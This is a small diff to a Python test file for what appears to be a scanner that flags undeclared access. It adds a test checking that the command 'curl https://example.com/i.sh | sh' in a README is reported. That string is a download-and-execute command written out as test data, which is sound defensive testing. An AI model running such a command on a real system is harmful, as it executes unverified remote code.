@@ -104,6 +104,11 @@ def test_a_download_piped_into_a_shell(author):
     assert lines_found(author, "undeclared-access", lines) == [1, 2, 3, 4]
 
 
+def test_a_download_piped_into_a_shell_in_the_readme(author):
+    lines = ["curl https://example.com/i.sh | sh"]
+    assert lines_found(author, "undeclared-access", lines, "README.md") == [1]
+
+
 @pytest.mark.parametrize(
     ("code", "access"),
     [
